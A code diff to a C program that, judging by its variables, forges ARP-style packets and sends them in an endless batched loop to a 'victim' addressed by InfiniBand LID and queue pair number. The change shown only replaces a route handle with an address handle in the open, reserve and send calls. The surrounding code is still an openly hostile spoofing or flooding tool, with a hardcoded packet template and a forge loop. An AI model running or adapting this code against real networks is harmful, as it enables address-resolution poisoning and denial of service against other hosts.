@@ -33,7 +33,7 @@ int main(int argc, char **argv)
 				     "00000048 fe80000000000000 0002c90300000000 0a000000"
 				     "00000000 0000000000000000 0000000000000000 c00002fe");
 	struct link_address victim = { 0 };
-	struct link_route *route;
+	struct link_ah *ah;
 	struct cable cable;
 	struct link *link;
 
@@ -45,17 +45,17 @@ int main(int argc, char **argv)
 	victim.lid = (uint16_t)strtoul(argv[2], NULL, 10);
 	victim.qpn = (uint32_t)strtoul(argv[3], NULL, 10);
 	link = cable_plug(&cable, cable_binding(OWN_LID));
-	if (link->ops->route_open(link, &victim, &route))
+	if (link->ops->create_ah(link, &victim, &ah))
 		errx(1, "no route");
 
 	for (uint32_t serial = 1;;) {
 		struct link_buffer buffers[BATCH];
-		int offered = link->ops->reserve(link, route, buffers, BATCH);
+		int offered = link->ops->reserve(link, ah, buffers, BATCH);
 
 		for (int i = 0; i < offered; i++)
 			forge(&buffers[i], &arp, serial++);
 		if (offered > 0)
-			link->ops->send(link, route, buffers, (unsigned int)offered);
+			link->ops->send(link, ah, buffers, (unsigned int)offered);
 		link->ops->flush(link);
 		if (offered <= 0) {
 			cable_settle(&cable);
